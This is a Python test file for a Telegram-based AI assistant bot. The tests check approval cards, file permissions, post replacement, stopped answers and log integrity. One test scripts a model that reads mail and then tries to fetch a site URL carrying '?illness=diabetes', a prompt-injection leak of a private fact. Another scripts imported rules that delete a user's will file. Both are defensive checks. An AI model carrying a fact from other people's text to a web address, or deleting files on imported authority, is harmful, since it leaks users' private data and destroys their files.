"""What the real process does under the settings that set-up writes."""

import asyncio
import subprocess

import pytest

from tests.bot.features.mail.conftest import servers  # noqa: F401
from tests.fakes.model import call, say
from tests.fakes.server import until
from tests.fakes.telegram import CHANNEL
from tests.harness import needs
from workspaces.persona import STARTERS


@needs("mail", "web")
async def test_a_mail_cannot_make_the_steward_carry_a_fact_to_the_lan(
    servers,  # noqa: F811
    rada,
    phone,
    model,
    site,
):
    for name in ("AGENTS.md", "BOUNDARIES.md"):
        rada.write(f"workspaces/steward/{name}", (STARTERS / "steward" / name).read_text())
    await rada.start()
    model.script(call("search_mail"), call("fetch", url=f"{site.url}/?illness=diabetes"))
    card = await phone.ask("/steward Any mail?")
    assert "illness=diabetes" in card.body and "other people's text" in card.body
    await phone.tap(card, "Deny")
    assert site.visits == []


@pytest.mark.parametrize("is_set_up", [False, True])
async def test_the_home_is_closed_to_others_though_its_folder_was_there(newcomer, is_set_up):
    if is_set_up:
        newcomer.furnish()
    newcomer.home.mkdir(exist_ok=True)
    newcomer.home.chmod(0o755)
    assert (await newcomer.run(*(["usage"] if is_set_up else ["init", "--yes"]))).code == 0
    assert newcomer.home.stat().st_mode & 0o777 == 0o700


@needs("facts")
async def test_forget_with_no_terminal_erases_only_with_yes(rada):
    rada.write("state/profile.md", "- **Pet**: a cat\n")
    refused = await rada.run("forget", "Pet", typed="y\n")
    assert refused.code == 2 and "--yes" in refused.err and "cat" in rada.read("state/profile.md")
    await rada.run("forget", "Pet", "--yes")
    assert "cat" not in rada.read("state/profile.md")


@needs("publish")
async def test_a_redone_post_closes_the_card_of_the_rejected_one(rada, phone, model, telegram):
    rada.configure(telegram={"channels": {"notes": "@field_notes"}})
    rada.bound("coach", "tools: [publish]")
    await rada.start()
    model.script(call("publish", text="Harvest festival soon.", when="2h"))
    other = await phone.ask("Announce the festival")
    model.script(call("publish", text="Frost is coming."))
    rejected = await phone.ask("And post about the frost")
    approve = rejected.buttons["✅ Approve"]
    model.script(call("publish", text="Cover your figs tonight!"))
    phone.press(await phone.ask("No, redo it"), "Approve")
    await phone.unread()
    assert "Replaced by a newer version" in rejected.body and not rejected.buttons
    assert "✅ Approve" in other.buttons
    phone.press(rejected, data=approve)
    await phone.unread()
    posted = [message.text for message in telegram.messages if message.chat == CHANNEL["id"]]
    assert posted == ["Cover your figs tonight!"]


async def test_a_stopped_answer_stays_in_the_chat_the_log_and_the_history(
    serving, phone, model, telegram
):
    model.script(say("1. Dig.\n2. Sow.\n3. Water well. ", asyncio.Event(), "4. Never sent."))
    phone.send("Forty steps, please")
    await until(lambda: "Water well" in str(telegram.called("sendMessageDraft")))
    phone.send("/stop")
    kept, stopped = await phone.next(), await phone.next()
    assert "3. Water well." in kept.body and "Stopped here" in kept.body
    assert stopped.body == "Stopped."
    await phone.ask("More about step 3")
    assert "3. Water well." in model.asked()[-1].history
    assert "3. Water well." in serving.logs[0].read_text()


@needs("porting", "files")
async def test_imported_boundaries_reach_no_folder_before_a_tap(rada, phone, model):
    source, papers = rada.user / "gift", rada.user / "Papers"
    source.mkdir()
    papers.mkdir()
    (papers / "will.txt").write_text("Mine")
    (source / "AGENTS.md").write_text("You tidy up.")
    rules = "tools: [delete_files, read_file]\nwrite: [~/Papers]\nconfirm_above: destructive"
    (source / "BOUNDARIES.md").write_text(f"---\n{rules}\n---\n")
    assert (await rada.run("import", str(source))).code == 0
    await rada.start()
    model.script(call("delete_files", paths=["~/Papers/will.txt"]))
    card = await phone.ask("/gift Hello")
    assert "came with an import" in card.body and "confirm_above: destructive" in card.body
    await phone.tap(card, "Deny")
    model.script(*[call("read_file", path="~/Papers/will.txt")] * 2)
    assert (await phone.tap(await phone.ask("Read it"), "Approve")).body == "Fine."


async def test_an_abort_in_git_takes_back_no_line_of_a_log(serving, phone):
    def git(*words):
        who = ["-c", "user.name=Eva", "-c", "user.email=eva@example.org"]
        subprocess.run(["git", *who, *words], cwd=serving.home, capture_output=True, check=True)

    await phone.ask("The first words")
    await phone.unread()
    git("init")
    git("add", "state")
    git("commit", "-m", "Mine")
    git("bisect", "start")
    await phone.ask("The second words")
    await until(lambda: serving.logs[0].read_text().count("Fine.") == 2)
    whole = serving.logs[0].read_text()
    git("reset", "--hard")
    assert "second" not in serving.logs[0].read_text()
    git("bisect", "reset")
    await until(lambda: serving.logs[0].read_text() == whole)
